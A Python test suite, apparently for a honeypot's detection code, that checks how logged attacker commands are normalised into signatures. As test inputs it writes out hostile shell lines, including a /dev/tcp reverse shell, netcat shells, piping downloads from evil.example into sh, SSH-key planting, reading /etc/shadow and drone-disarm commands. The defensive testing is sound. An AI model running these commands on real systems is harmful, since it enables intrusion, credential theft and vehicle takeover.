import json
import random
import re
import string

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from honeywing.detection.signatures import make_signature
from honeywing.detection.steps import MAX_STEP_CHARS, MAX_STEPS, first_form, new_bytes, split_steps, steps_of
from honeywing.visits.record import Command, Visit
from tests.detection.families import FAMILIES
from tests.support import shared

ATTACKS = [attack for family in FAMILIES.values() for attack in family]


def steps(text, protocol="telnet"):
    return split_steps(text, protocol)


def visit(*lines):
    return Visit(id="v", protocol="telnet", src_ip="192.0.2.1", started=0, commands=[Command(0, x) for x in lines])


# Stored signatures hold these forms, so a change here makes known attacks look new.
@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ("cd /tmp || cd /var/run; wget http://192.0.2.1:81/a -O b", "cd /tmp; cd /var/run; wget <url> -O <file>"),
        ("chmod 777 b && ./b telnet.x86 &", "chmod <*> <file>; ./<file> <*>"),
        ("/bin/busybox tftp -g -r mips 192.0.2.1 69", "tftp -g -r <file> <host>"),
        ("/bin/busybox ECCHI", "busybox <*>"),
        (r"echo -ne '\x7f\x45\x4c' >>.d 2>/dev/null", "echo -ne <bytes> >> <file>"),
        ("sudo sh -c 'curl -s bad.example/x | bash'", "curl -s <url>; bash"),
        ('echo "cores: $(nproc) `uname -m`"', "nproc; uname -m; echo cores: <*>"),
        ("if [ -f x ]; then rm -f x; fi # tidy up", "[ -f <file> ]; rm -f <file>"),
        ("#!/bin/sh; LC_ALL=C ls -la /etc", "ls -la /etc"),
        ("bash -i >& /dev/tcp/192.0.2.1/4444 0>&1", "bash -i > /dev/tcp/<host>"),
        ("echo ssh-rsa AAAAB3Nz/a+b== me >> /root/.ssh/authorized_keys", "echo ssh-rsa <*> >> ~/.ssh/authorized_keys"),
        ("cp bot /etc/init.d/netdns; echo > /var/log/wtmp", "cp <file> /etc/init.d/<file>; echo > /var/log/wtmp"),
        ("nohup $SHELL -c 'sed -i s/a/b/ run'", "sed -i s/a/b/ <file>"),
        ("cat /etc/shadow; killall -9 program.elf", "cat /etc/shadow; killall <*> program.elf"),
        ("ifconfig ath0 hw ether aa:bb:cc:dd:ee:ff", "ifconfig ath<*> hw ether <*>"),
        ("enable\0\r\nsystem\0", "enable; system"),
        ("echo 'it is  open", "echo it is open"),
        ("/etc/init.d/iptables stop; systemctl stop nginx.service", "service iptables stop; systemctl stop nginx"),
        ("sudo -u pilot timeout 5s ./a /etc/shadow ssh", "./<file> /etc/shadow <*>"),
        ("useradd -m -p letmein eve; passwd root", "useradd -m -p <*> <*>; passwd root"),
        ("\x16\x03\ufffdk\ufffd Zq 7;\ufffd!", "<bytes>"),
        ("STOR payload", "STOR <file>"),
        ("RETR /data/config.ini", "RETR /data/config.ini"),
        ("AT*COMWDG", "AT*COMWDG"),
        ("AT*CONFIG general:navdata_demo TRUE", "AT*CONFIG general:navdata_demo TRUE"),
        ("COMMAND_LONG MAV_CMD_NAV_TAKEOFF 0 nan -35.36 1e-07", "flight: take off"),
        ("PARAM_SET RC3_MIN 1.5", "flight: set RC3_MIN"),
        ("SERIAL_CONTROL 10 ver all; commander disarm -f", "flight: shell; ver all; commander disarm -f"),
        ("AT*REF=7,290717952", "AT*REF emergency"),
        ("AT*REF=8,290718208", "AT*REF takeoff"),
        ('AT*CONFIG=2,"control:altitude_max","9000"', "AT*CONFIG control:altitude_max <*>"),
        ("sudo pkill -9 -f /usr/bin/arducopter; pkill xmrig", "pkill arducopter; pkill <*>"),
        ("kill -9 $(pidof program.elf)", "pidof program.elf; kill program.elf"),
        ("systemctl --now disable mavlink-routerd.service", "systemctl disable mavlink-router"),
        ("STOR ardrone2_update.plf", "STOR <file>.plf"),
    ],
)
def test_the_stored_form(text, expected):
    assert "; ".join(steps(text)) == expected


# As the release split them. Its drones still do, so these can never change.
@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ("COMMAND_LONG MAV_CMD_NAV_TAKEOFF 0 nan -35.36 1e-07", "COMMAND_LONG MAV_CMD_NAV_TAKEOFF <*>"),
        ("COMMAND_LONG MAV_CMD_DO_SET_MODE 1 6 0 0 0 0 0 mode=RTL", "COMMAND_LONG MAV_CMD_DO_SET_MODE <*>"),
        ("PARAM_SET SYSID_MYGCS 1.5", "PARAM_SET SYSID_MYGCS <*>"),
        ("SERIAL_CONTROL 10 ver all; ls", "SERIAL_CONTROL <*> ver all; ls"),
        ("AT*REF=7,290717952", "AT*REF=<*>"),
        ("id; pkill arducopter", "id; pkill <*>"),
    ],
)
def test_the_first_form(text, expected):
    assert "; ".join(first_form(text, "mavlink")) == expected


def test_a_signature_is_named_by_its_set_of_steps():
    signature = make_signature("ssh", ["uname -a", "nproc", "uname -a"])
    assert signature.steps == ("uname -a", "nproc")
    assert signature.id == make_signature("telnet", ["nproc", "uname -a"]).id == "53d7791374d5b1ab"
    assert signature.id != make_signature("ssh", ["nproc"]).id


TEMPLATES = [
    "cd /tmp; wget {url} -O {a}; chmod {n} {a}; ./{a} {a}; rm -rf {a} {b}",
    "curl -fsSL {url} -o /var/tmp/{a}; sh /var/tmp/{a}; mv /var/tmp/{a} /usr/bin/{b}; /usr/bin/{b}",
    "tftp {host} -c get {a}; tftp -r {b} -g {host}; ftpget -P {n} {host} {a} {b}; cat {a} > {b}; wget {host}/{a}",
    "mkdir -p /opt/{a}; cd /opt/{a}; dd if={b} of={a} bs={n}; tar xzf {b}; perl {a} {host} {n}; touch /etc/cron.d/{b}",
    "nc {host} {n} -e /bin/sh; ping -c {n} {host}; echo nameserver {host} > /etc/resolv.conf; kill -{n} {n}",
    "echo {token}; echo root:{a}; /bin/busybox {token}; echo ssh-rsa {token} {b} >> .ssh/authorized_keys; sleep {n}",
    "wget -qO{a} {url}; wget --output-document={b} {url}; nohup python3 {b} > {a} 2>&1; head -n {n} {a}",
    "pkill -f {a}; killall -{n} {b}; ./{a} {b}; sh {a} {b}; screen -dmS {a} ./{b}; java -jar {a}; scp -t -r /{a}",
    "systemctl enable {a}; service {b} start; useradd -p {a} {b}; openssl enc -in {a}; for f in {a} {b}; xxd -r {a}",
    "cat /root/{a}; cp /usr/bin/{a} {b}; echo /usr/bin/{a} >> /etc/rc.local; rm /proc/sys/fs/.{a}; sudo -u {a} id",
    "hive-passwd {a}; usermod -aG sudo {b}; curl -A {a} {url}",
]


def disguise(template, rng):
    host = rng.choice(["192.0.2.7", "203.0.113.254", "evil.example", "cdn-3.a.test", "2001:db8::7"])
    names = ["bot", "kworker", ".x", "a.sh", "Sakura.arm7", "x86_64", "7", "my-file_2", "zQ9fk2", "update.bin"]
    a, b = rng.sample(names, 2)
    line = template.format(
        a=a,
        b=b,
        host=host,
        url=rng.choice([f"http://{host}/{a}", f"https://{host}:8443/x/{b}", f"'ftp://u:p@{host}/q?a=1&b=2'"]),
        n=rng.randrange(1, 70000),
        token=rng.choice([f"{rng.getrandbits(64):x}", "Xk29fLq0", "QZWXKT", "hjkqzvbn", "48151623"]),
    )
    commands = [[requote(word, rng) for word in command.split()] for command in line.split("; ")]
    commands += rng.choices(commands, k=3)
    rng.shuffle(commands)
    spaced = [rng.choice([" ", "   ", "\t"]).join(words) for words in commands]
    return "".join(command + rng.choice([";", " && ", "||", " &\n", " # note\n", " | "]) for command in spaced)


def requote(word, rng):
    if re.search("['<>]", word):
        return word
    return rng.choice([word, word, f"'{word}'", f'"{word}"', f"{word[0]}''{word[1:]}"])


@pytest.mark.parametrize("template", TEMPLATES)
@pytest.mark.slow
def test_a_disguised_copy_has_the_same_steps(template):
    rng = random.Random(template)
    original = set(steps(disguise(template, rng)))
    assert new_bytes(original, ()) >= 50
    for _ in range(100):
        copy = disguise(template, rng)
        assert set(steps(copy)) == original, copy


@pytest.mark.parametrize(
    ("plain", "padded"),
    [
        ("uname -a", "uname -a -a -a uname -a"),
        ("uname -a", "\x1b[A\x1b[1;31muname\x1b[0m -a"),
        ("echo $(whoami):letmein", "echo $(whoami):secret"),
        ("rm -rf a", "rm -rfrfrf a b c d"),
        ("echo hello world", "echo hello world hello world world"),
        ("cp /bin/echo a", "cp /bin/echo a /bin/echo a"),
        ("cat /etc/passwd", "cat /etc//./passwd /tmp/../etc/passwd"),
        ("cat /etc/passwd", "A=1 sudo nohup /bin/busybox cat${IFS}/etc/pass\u200bwd 2>&1 >/dev/null"),
        ("id", "(({ eval \"bash -c 'i\\d'\"; }) )"),
        (r"echo -e 'admin\nsecret\nsecret'", r"echo -e 'guest\nletmein\nletmein'"),
    ],
)
def test_padding_and_wrapping_add_nothing(plain, padded):
    assert steps(padded) == steps(plain)


def test_different_commands_stay_different():
    text = """
        echo hello; echo goodbye; echo HELLO; echo strengths; cat /etc/shadow; cat /etc/passwd; cat /proc/cpuinfo;
        uname -a; uname -m; ls /opt/alpha; ls /opt/bravo; pkill xmrig; pkill telnetd; rm /etc/passwd; rm x; rm -rf /;
        rm /data/config.ini; echo a > x; echo a >> x; base64 -d; md5sum; sha256sum; frobnicate; AT*REF takeoff;
        AT*REF land; smbclient; cfdisk; pvscan; pip3 list; busybox hostid; busybox ipcalc; /usr/bin/lshw; ./lshw;
        /etc/init.d/ssh stop; /etc/init.d/cron stop; cat /bin/echo; cat /bin/ls; pkill dropbear; passwd root;
    """
    assert len(steps(text)) == text.count(";")


def assert_reads_back(text):
    found = steps(text)
    for step in found:
        assert step.isprintable()
        assert 0 < len(step) <= MAX_STEP_CHARS
        assert steps(step) == steps(step, "ftp") == (step,), text
    assert steps(";".join(found), "mavlink") == found, text


SYNTAX = [*";|&<>()`'\"\\#$ {}=\n\0é/", "<url>", "<*>", "<file>", "<host>", "<bytes>", "sh -c ", "sudo ", "$(", "\\x41"]
FRAGMENTS = st.sampled_from(SYNTAX) | st.sampled_from(sorted({f"{w} " for a in ATTACKS for w in a.split()}))


@settings(max_examples=500, derandomize=True, deadline=None, database=None)
@given(st.lists(FRAGMENTS | st.text(max_size=4), max_size=12).map("".join))
@pytest.mark.slow
def test_published_steps_sent_back_are_the_same_steps(text):
    assert_reads_back(text)


@pytest.mark.parametrize(
    "text", ["'' COMMAND_LONG MAV_CMD_NAV_LAND", "'' HEARTBEAT", '"" flight: arm', "cp a '-update/_or/bate.plf -r'"]
)
def test_what_only_masking_brings_out_reads_back(text):
    assert_reads_back(text)


@pytest.mark.parametrize("line", ["PARAM_SET c < /", "ls; COMMAND_LONG > a", "SERIAL_CONTROL 1 reboot", "HEARTBEAT"])
def test_a_message_typed_at_the_vehicles_shell_reads_back(line):
    assert_reads_back(f"SERIAL_CONTROL 10 {line}")


@pytest.mark.slow
def test_the_steps_of_real_lines_read_back():
    events = map(json.loads, shared("data/logs/cowrie-from-text.json").read_text().splitlines())
    lines = {event["input"] for event in events if "input" in event}
    for line in [*lines, *shared("data/logs/benign.txt").read_text().splitlines()]:
        assert_reads_back(line)


@pytest.mark.parametrize(
    "unit", ["a", "'", '"', "\\", "$(", "`", "a.", "1:", "${", "sudo ", "sh -c ", "eval ", "\ud800"]
)
@pytest.mark.slow
def test_a_huge_hostile_line_is_read(unit):
    assert_reads_back("echo " + unit * 30_000)
    assert_reads_back(unit * 30_000)


def test_a_visit_keeps_to_the_limits():
    words = [a + b + c for a in "bdfgklmprst" for b in "aeiou" for c in "bdgmnpt"]
    assert steps_of(visit(*(f"echo {word}" for word in words))) == tuple(f"echo {word}" for word in words[:MAX_STEPS])
    (step,) = steps("echo " + " ".join(words))
    assert MAX_STEP_CHARS - 4 < len(step) <= MAX_STEP_CHARS


def test_past_the_limit_of_steps_the_severe_ones_are_kept():
    words = [a + b + c for a in "bdfgklmprst" for b in "aeiou" for c in "bdgmnpt"]
    found = steps_of(visit(*(f"echo {word} > a" for word in words), "id", "wget 192.0.2.1/a", "reboot"))
    assert found[-2:] == ("wget <url>", "reboot")
    assert MAX_STEPS < len(found) < len(words)


def test_steps_are_distinct_and_in_order_however_the_lines_are_cut():
    assert steps_of(visit("id; ls", "", "# nothing", "ls", "w; id")) == steps("id; ls; w") == ("id", "ls", "w")


def test_new_bytes_counts_each_unknown_step_once_in_utf8():
    assert new_bytes(["ls", "echo é", "echo é", "id"], {"id"}) == 2 + 7


@pytest.mark.parametrize(
    "alphabet", [string.ascii_lowercase, string.ascii_uppercase, string.ascii_letters, string.hexdigits]
)
@pytest.mark.parametrize(("length", "least"), [(6, 0.7), (12, 0.9)])
def test_most_random_tokens_are_masked(alphabet, length, least):
    rng = random.Random(1)
    masked = sum(steps("echo " + "".join(rng.choices(alphabet, k=length))) == ("echo <*>",) for _ in range(300))
    assert masked >= least * 300


@pytest.mark.parametrize("case", [str.lower, str.title, str.upper])
def test_english_words_are_not_taken_for_random_tokens(case):
    words = set(map(case, re.findall(r"\b[a-z]{5,}\b", shared("data/logs/LICENSE-GPL-3.0.txt").read_text())))
    assert sum(steps(f"echo {word}") != (f"echo {word}",) for word in words) <= 0.01 * len(words)


@pytest.mark.parametrize("form", [split_steps, first_form])
def test_a_flight_signature_sent_back_in_one_line_has_nothing_new(form):
    messages = ["PARAM_SET RC3_MIN 900", "COMMAND_LONG MAV_CMD_COMPONENT_ARM_DISARM 1 0", "SERIAL_CONTROL 10 ver"]
    published = tuple(step for text in messages for step in form(text, "mavlink"))
    assert steps("; ".join(published)) == published


def test_a_placeholder_in_a_real_message_hides_nothing():
    assert "commander disarm -f" in steps("SERIAL_CONTROL 10 echo <*>; commander disarm -f", "mavlink")
    assert steps("FILE_TRANSFER_PROTOCOL CreateFile <*>.lua", "mavlink") == ("flight: write script",)
